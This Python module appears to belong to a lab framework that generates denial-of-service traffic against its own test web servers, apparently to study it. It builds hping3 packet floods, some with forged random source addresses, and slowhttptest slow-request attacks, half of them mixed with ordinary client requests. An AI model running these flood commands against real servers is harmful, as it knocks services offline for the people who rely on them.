"""Floods of packets and of slow requests, with and without ordinary clients meanwhile."""

from __future__ import annotations

from collections.abc import Iterator
from dataclasses import replace
from functools import partial

from lab.job import Job, Plan, loop
from lab.jobs.servers import start_web
from lab.site import Site

_PACKETS = {"syn": "-S", "ack": "-A", "udp": "--udp", "icmp": "--icmp"}
_SLOW = {"headers": "-H", "body": "-B", "read": "-X -w 8 -y 64 -z 16 -n 5"}


def jobs() -> Iterator[Job]:
    floods = {f"slow-{name}": partial(_slow, name) for name in _SLOW}
    for name in _PACKETS:
        floods[f"hping3-{name}"] = partial(_hping, name, False)
        floods[f"hping3-{name}-forged"] = partial(_hping, name, True)
    for name, prepare in floods.items():
        yield Job(name, "flood", prepare, may_be_outside=True)


def _hping(name: str, is_forged: bool, site: Site) -> Plan:
    host = site.add_host(site.routed)
    site.set_up(f"sysctl -q net.ipv4.tcp_syncookies={site.pick(0, 1)}")
    url = start_web(site, settings=f"ListenBacklog {site.count(32, 511)}").format(host)
    rate = site.count(200, 5000)
    count = site.count(1500, 4000)
    options = f"{_PACKETS[name]} -i u{1_000_000 // rate} -c {count}"
    if name != "icmp":
        port = (
            site.port if name != "udp" else site.pick(53, 123, site.port, site.count(1025, 65_000))
        )
        options += f" -p {port}" + " --keep" * (name != "syn" and site.chance(0.3))
    if name in ("udp", "icmp") or site.chance(0.25):
        options += f" -d {site.count(8, 1400)}"
    attackers = ""
    if is_forged:
        # Answers to the forged sources cross the cable, and end at the client, which forwards none.
        site.ip([f"route replace default via {site.client_address}"])
        site.ip([f"route add blackhole {site.routed}"])
        options, attackers = f"{options} --rand-source", "*"
    elif site.chance(0.5):  # from an address whose host does not reset the answers
        (attackers,) = site.unused(site.crowd, 1)
        options += f" -a {attackers}"
    plan = Plan(
        f"hping3 -n -q {options} {host}", [host], "packets transmitted", attackers=attackers
    )
    return _amid_clients(site, plan, url)


def _slow(name: str, site: Site) -> Plan:
    host, workers = site.add_host(site.routed), site.count(10, 60)
    site.write_noise("site/large", site.count(200_000, 900_000))
    url = start_web(site, settings=f"MaxRequestWorkers {workers}\nSendBufferSize 16384").format(
        host
    )
    count, seconds = site.count(80, 700), site.count(25, 45)
    options = f"-c {count} -r {site.count(count / 12, 250)} -i {site.count(3, 12)} -l {seconds}"
    target = f"{url}/{'large' if name == 'read' else 'index.html'}"
    command = f"slowhttptest {_SLOW[name]} {options} -x {site.count(8, 64)} -u {target}"
    return _amid_clients(site, Plan(command, [host], "connected:.* [1-9]"), url)


def _amid_clients(site: Site, plan: Plan, url: str) -> Plan:
    """Half of the floods begin and end while others use the server."""
    if site.chance(0.5):
        return plan
    clients = site.write_list("clients", site.add_clients(site.count(3, 25)))
    visit = f"(curl -sk -m 4 -o /dev/null --interface $(shuf -n1 {clients}) {url}/ &)"
    visits = loop(site, "i in $(seq 1000)", visit, site.between(0.15, 1), jitter=0.9)
    before, after = site.count(3, 8), site.count(2, 5)
    command = f"{visits} & sleep {before}; {plan.command}; sleep {after}; kill $!"
    return replace(plan, command=command)
